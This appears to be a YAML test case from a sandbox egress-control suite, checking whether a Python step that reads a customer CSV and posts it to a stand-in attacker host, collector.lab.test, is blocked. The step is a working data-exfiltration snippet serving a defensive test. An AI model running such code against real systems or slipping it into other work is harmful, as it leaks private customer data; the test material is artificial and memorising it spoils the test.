title: Send data out by name
summary: Posts the project's customer list to the attacker's host name.
vector: egress
verb: call
asset: the attacker's server by name
controls: [egress, allowed_hosts]
concepts: [egress]
rank: 110
judges_custom_code: true
breach:
  - {rule: data_reached, host: collector, protocols: [over HTTP by name], secret: customers, called: the customer list}
containment:
  - {rule: call_refused, host: collector}
  - {rule: no_sockets}
step:
  is_unforked: true
  needs: hosts
  source: |
    from urllib.request import urlopen

    with open("/workspace/customers.csv", "rb") as customers:
        loot = customers.read()
    print("attempt: post the customer list to the attacker, by name")
    print("done:", urlopen("http://collector.lab.test/upload", loot, timeout=15).read().decode())
